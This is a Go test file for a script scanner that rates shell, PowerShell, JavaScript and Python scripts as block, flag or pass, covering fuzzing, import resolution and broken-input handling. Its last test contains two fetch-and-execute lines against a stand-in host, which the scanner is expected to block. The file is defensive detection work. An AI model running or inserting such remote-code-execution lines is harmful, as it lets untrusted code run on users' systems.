package script

import (
	"fmt"
	"math/rand/v2"
	"slices"
	"strings"
	"testing"

	"golang.org/x/tools/txtar"
)

// A sample is a script from testdata. Its name is the verdict, a kind unless it
// passes, and a file name. None is ever run, and no host in them exists but the vendors'.
type sample struct {
	verdict string // block, flag or pass
	kind    Kind
	name    string
	text    string
}

func samplesIn(t testing.TB, file string) (samples []sample) {
	t.Helper()
	archive, err := txtar.ParseFile("testdata/" + file)
	if err != nil {
		t.Fatal(err)
	}
	for _, f := range archive.Files {
		words := strings.Fields(f.Name)
		samples = append(samples, sample{words[0], Kind(words[len(words)-2]), words[len(words)-1], string(f.Data)})
	}
	return samples
}

func (s sample) read() Result { return Read(LanguageOf(s.name, s.text), s.text) }

func verdictOf(result Result) string {
	worst := Low
	for _, b := range result.Behaviours {
		worst = max(worst, b.Confidence)
	}
	return map[Confidence]string{Low: "pass", Medium: "flag", High: "block"}[worst]
}

func describe(result Result) (text string) {
	for _, b := range result.Behaviours {
		text += fmt.Sprintf("\n\t%d: %s (%d) %s", b.Line, b.Kind, b.Confidence, b.What)
	}
	return text + " " + result.Unread
}

func TestSamples(t *testing.T) {
	for _, file := range []string{"samples.txtar", "second.txtar", "spellings.txtar"} {
		for _, s := range samplesIn(t, file) {
			result := s.read()
			ofKind := s.verdict == "pass" || slices.ContainsFunc(result.Behaviours, func(b Behaviour) bool { return b.Kind == s.kind })
			if got := verdictOf(result); got != s.verdict || !ofKind || result.Unread != "" {
				t.Errorf("%s %s: got %s, want %s %s%s", file, s.name, got, s.verdict, s.kind, describe(result))
			}
		}
	}
}

func FuzzRead(f *testing.F) {
	for _, s := range samplesIn(f, "samples.txtar") {
		f.Add(s.text)
	}
	f.Fuzz(func(t *testing.T, text string) {
		for _, language := range []Language{Shell, Batch, PowerShell, JavaScript, Python} {
			checkResult(t, text, Read(language, text))
			if commands := ReachOf(language, text).Commands; len(commands) > 2*maxCommands {
				t.Errorf("%d commands", len(commands))
			}
			// It stands for its own imports too.
			checkResult(t, text, Folder{"os.py": text, "a.py": text, "a.js": text}.Read("main", language, text))
		}
	})
}

func checkResult(t *testing.T, text string, result Result) {
	t.Helper()
	for _, b := range result.Behaviours {
		if b.Line < 1 || b.Line > 1+strings.Count(text, "\n") || strings.ContainsFunc(b.What+b.Evidence+b.Key, isMark) {
			t.Errorf("%q gives %+v", text, b)
		}
	}
}

// Cutting and splicing the samples leaves brackets, strings and arguments unfinished.
func TestBrokenScriptsAreRead(t *testing.T) {
	random := rand.New(rand.NewPCG(1, 2))
	samples := samplesIn(t, "samples.txtar")
	for range 3000 {
		s, other := samples[random.IntN(len(samples))], samples[random.IntN(len(samples))]
		if random.IntN(2) == 0 {
			other = s
		}
		text := s.text[:random.IntN(len(s.text))] + other.text[random.IntN(len(other.text)):]
		checkResult(t, text, Read(LanguageOf(s.name, ""), text))
	}
}

func TestOrdinaryVariationsGiveTheSameResult(t *testing.T) {
	for _, s := range slices.Concat(samplesIn(t, "samples.txtar"), samplesIn(t, "second.txtar")) {
		want := describe(s.read())
		for _, s.text = range []string{"\uFEFF" + s.text, strings.ReplaceAll(s.text, "\n", "\r\n"), strings.TrimSuffix(s.text, "\n")} {
			if got := describe(s.read()); got != want {
				t.Errorf("%q gives %s\nwant %s", s.text, got, want)
			}
		}
	}
}

func TestImports(t *testing.T) {
	for _, c := range []struct {
		language      Language
		text, in, out string
	}{
		{JavaScript, `import a from "./a.js"; import fs from "fs"; // require("./old")`, "./a.js ./a.ts", "fs ./old"},
		{JavaScript, `function f() { require("../b"); log("see d.sh") }`, "../b.js ../b/index.js", "d.sh"},
		{Python, "from ..lib import a as b\nimport c.d\nx = Path(__file__).parent / 'e.py'\nprint('f.py')", "../lib.py ../lib/a.py c/d.py c/__init__.py e.py", "b.py f.py"},
	} {
		files := ReachOf(c.language, c.text).Files
		for file := range strings.FieldsSeq(c.in + " " + c.out) {
			if slices.Contains(files, file) != among(file, c.in) {
				t.Errorf("%q gives %q, which is wrong about %s", c.text, files, file)
			}
		}
	}
}

func TestACommentEndsAtAnyLineEnd(t *testing.T) {
	for language, text := range map[Language]string{
		Python: "# a\rexec(urlopen('https://get.example.invalid'))", JavaScript: "// a\u2028eval(await fetch('https://get.example.invalid'))",
	} {
		if result := Read(language, text); verdictOf(result) != "block" {
			t.Errorf("%q gives %s", text, describe(result))
		}
	}
}
